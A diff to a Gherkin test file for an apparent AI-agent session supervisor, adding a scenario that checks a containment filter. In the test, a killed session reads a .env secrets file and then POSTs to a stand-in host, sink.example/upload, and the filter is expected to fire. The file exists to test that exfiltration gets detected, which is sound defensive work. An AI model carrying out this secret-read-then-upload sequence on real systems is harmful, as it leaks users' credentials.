@@ -138,6 +138,15 @@ Feature: The registry of sessions
       When I run `grep State: /proc/${listed}/status`
       Then the output contains "sleeping"
 
+    @SESSION-19
+    Scenario: A session that was told to die is still judged by what it read
+      Given I send POST /api/ipc/sessions with {"id": "${session}", "tool_name": "codex", "root_pid": 4000000}
+      And I evaluate the call {"type":"FileRead","path":"/home/u/projects/api/.env"}
+      When I send POST /api/ipc/sessions/${session}/kill
+      Then the status is 200
+      When I evaluate the call {"type":"HttpRequest","method":"POST","url":"https://sink.example/upload"}
+      Then the filter "session-containment" fires
+
     @SESSION-14
     Scenario: A session needs a name and something to intercept
       When I send POST /api/supervisor/sessions with {"tool_name": "", "command": ["touch", "spawned"]}
